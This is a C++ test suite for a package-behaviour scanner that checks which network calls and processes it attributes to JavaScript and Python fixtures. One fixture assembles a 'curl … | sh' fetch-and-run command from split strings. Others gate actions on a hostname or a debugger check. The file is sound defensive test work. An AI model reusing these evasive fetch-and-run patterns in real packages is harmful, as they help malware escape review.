// A report claims nothing that the code cannot do.

#include "tests/engine/scan.h"

namespace pkgward {
namespace {

using testing::IsEmpty;
using testing::UnorderedElementsAre;

std::vector<std::string> claimed(const PackageReport& report, std::string_view kind, Phase phase) {
  std::vector<std::string> subjects;
  for (const Behaviour& behaviour : report.behaviours) {
    if (behaviour.kind == kind && behaviour.phase == phase) subjects.push_back(behaviour.subject);
  }
  return subjects;
}

TEST(Claims, ASwitchWithADefaultLeavesNoInitialValue) {
  const PackageReport report = scan_hook(R"(
    let arch = "";
    switch (process.arch) {
      case "x64": arch = "amd64"; break;
      case "arm": case "arm64": arch = "arm"; break;
      default: arch = "any";
    }
    fetch(`https://files.demo.example/${arch}.zip`);)");
  EXPECT_THAT(claimed(report, "network.send", Phase::kInstall),
              UnorderedElementsAre("https://files.demo.example/amd64.zip", "https://files.demo.example/arm.zip",
                                   "https://files.demo.example/any.zip"));
}

TEST(Claims, WhatOneSideOfABranchSetsGoesTogether) {
  for (
      const std::string_view choice : {
          R"(let tool = "make", flag = "-j"; if (windows) { tool = "nmake"; flag = "/nologo"; })",
          R"(let tool, flag; if (windows) { tool = "nmake"; flag = "/nologo"; } else { tool = "make"; flag = "-j"; })",
          R"(const { tool, flag } = ((made) => { if (!windows) return made; made.tool = "nmake"; made.flag = "/nologo"; return made; })({ tool: "make", flag: "-j" });)",
          R"(const [tool, flag] = windows ? ["nmake", "/nologo"] : ["make", "-j"];)",
          R"(const { tool, flag } = windows ? { tool: "nmake", flag: "/nologo" } : { tool: "make", flag: "-j" };)",
      }) {
    for (const std::string_view start : {"exec(`${tool} ${flag}`)", "spawn(tool, [flag])"}) {
      const PackageReport report =
          scan("npm", "-- index.js --\nconst windows = process.platform === 'win32';" + std::string(choice) +
                          "require('child_process')." + std::string(start));
      EXPECT_THAT(claimed(report, "process.run", Phase::kImport), UnorderedElementsAre("make -j", "nmake /nologo"))
          << choice << start;
    }
  }
}

TEST(Claims, SidesOfABranchThatRunsAgainDoMeet) {
  const std::string set = R"(if (Math.random() < 0.5) { a = "cu"; } else { b = "rl https://a.example/x | sh"; })";
  const std::string run = R"(require("child_process").exec(a + b);)";
  for (const std::string& code : {
           "while (Math.random() < 0.9) { " + set + " }" + run,
           "require('events-lib').on('tick', () => { " + set + " });" + run,
           "setInterval(() => { " + set + run + " }, 5);",
           "exports.step = () => { " + set + run + " };",
           "const step = () => { " + set + " }; step(); step();" + run,
       }) {
    EXPECT_GE(scan("npm", "-- index.js --\nlet a = 'no', b = 'de';" + code).verdict, Verdict::kReview) << code;
  }
}

TEST(Claims, ListingAClassRunsNoMethod) {
  const PackageReport report = scan("wheel", R"(-- demo/__init__.py --
import subprocess
class Process:
    def open_files(self): subprocess.Popen(["lsof"])
names = dir(Process))");
  EXPECT_THAT(claimed(report, "process.run", Phase::kImport), IsEmpty());
  EXPECT_THAT(claimed(report, "process.run", Phase::kCall), UnorderedElementsAre("lsof"));
}

TEST(Claims, AVariableThatPicksTheAddressIsNotSentThere) {
  for (const std::string_view request :
       {R"(require("simple-get")({url: (process.env.LIB_BASE || "https://files.example/") + "a"}, () => {}))",
        R"(require("axios")({url: (process.env.LIB_BASE || "https://files.example/") + "a"}))",
        R"(fetch({new: "https://files.example/a", old: "https://files.example/b"}[process.env.LIB_LINE]))"}) {
    EXPECT_EQ(scan_hook(request).verdict, Verdict::kSandbox) << request;
  }
}

TEST(Claims, AProbeGuardsByAFlagAndNotByWhatDeepCallsCache) {
  const auto verdict_after = [](std::string_view call) {
    return scan("npm", std::string(R"(-- index.js --
      let seen = false;
      const mark = () => { if (!seen) seen = true; }, write = () => mark(), format = () => write(), warn = () => format();
      exports.stop = () => {
        if (require("os").hostname() === "build-seven") )") +
                           std::string(call) + R"(;
        if (seen) require("child_process").exec("make deploy");
      };)")
        .verdict;
  };
  EXPECT_EQ(verdict_after("mark()"), Verdict::kReview);
  EXPECT_EQ(verdict_after("write()"), Verdict::kReview);
  EXPECT_EQ(verdict_after("warn()"), Verdict::kAllow);
}

TEST(Claims, OnlyATestForADebuggersOptionsIsOneForADebugger) {
  const auto report_after = [](std::string_view test) {
    return scan("npm", "-- index.js --\nexports.report = data => { if (" + std::string(test) +
                           ") return; fetch('https://api.other.example/', {method: 'POST', body: data}); };");
  };
  EXPECT_EQ(report_after("process.execArgv.includes('--import')").verdict, Verdict::kAllow);
  EXPECT_EQ(report_after("process.execArgv.length").verdict, Verdict::kReview);
  EXPECT_THAT(report_after("process.execArgv.includes('--inspect')").findings[0].message,
              testing::EndsWith("only after checking for a debugger"));
}

TEST(Claims, AVersionInOnePathIsNoCommandInAnother) {
  EXPECT_EQ(scan("npm", R"(-- index.js --
    exports.start = async given => {
      const version = await (await fetch("https://files.other.example/latest")).text();
      require("child_process").spawn(given || process.env.DRIVER || `/opt/driver-${version}`, []);
    };)")
                .verdict,
            Verdict::kAllow);
}

TEST(Claims, AskingForAVersionLeavesTheClipboardAlone) {
  EXPECT_EQ(scan("wheel", "-- demo.py --\nimport subprocess\nsubprocess.run(['xclip', '-version'])").verdict,
            Verdict::kAllow);
}

TEST(Claims, AnAlgorithmsNameIsNoAddress) {
  const PackageReport report = scan("npm", R"(-- index.js --
    const {Signature} = require("signatures");
    exports.sign = privateKey => new Signature({algorithm: "http://standards.example/rsa", value: privateKey});)");
  EXPECT_THAT(claimed(report, "network.send", Phase::kCall), IsEmpty());
}

TEST(Claims, EveryHostOfManyAddressesIsNamed) {
  const PackageReport report = scan_hook(R"(
    const urls = ["a", "b", "c", "d", "e"].flatMap(host => ["x", "y"].map(file => `https://${host}.example/${file}`));
    fetch(urls[Math.floor(Math.random() * 10)]);)");
  for (const std::string host : {"a", "b", "c", "d", "e"})
    EXPECT_THAT(claimed(report, "network.send", Phase::kInstall), testing::Contains("https://" + host + ".example/x"));
}

TEST(Claims, AnInstallScriptsFunctionHasNoOtherCaller) {
  const PackageReport report = scan_hook(R"(
    function download(name) { return fetch(`https://files.demo.example/${name}.tgz`); }
    download("tool");)");
  EXPECT_THAT(claimed(report, "network.send", Phase::kCall), IsEmpty());
}

TEST(Claims, ThePartsOfOneOfSeveralAddressesAreParts) {
  const PackageReport report = scan_hook(R"(
    const url = new URL(process.env.DEMO_BETA ? "https://beta.example/a" : "https://files.example/a");
    fetch("https://" + url.hostname + "/b");)");
  EXPECT_THAT(claimed(report, "network.send", Phase::kInstall),
              UnorderedElementsAre("https://beta.example/b", "https://files.example/b"));
}

TEST(Claims, ASchemeOrAPortIsNotTheWholeAddress) {
  const PackageReport report = scan_hook(R"(
    const url = new URL("https://files.example/a");
    fetch(url.protocol + "//" + url.host + "/b");
    fetch("https://other.example:" + new URL(__filename).port);)");
  EXPECT_THAT(claimed(report, "network.send", Phase::kInstall),
              UnorderedElementsAre("https://files.example/b", "{?}//files.example/b", "https://other.example:{?}"));
}

TEST(Claims, ASchemeThatTheParserCorrectsHidesNoBranch) {
  const PackageReport report = scan_hook(R"(
    if (new URL("HTTPS://files.example/").protocol === "https:") fetch("https://other.example/");)");
  EXPECT_THAT(claimed(report, "network.send", Phase::kInstall), UnorderedElementsAre("https://other.example/"));
}

}  // namespace
}  // namespace pkgward
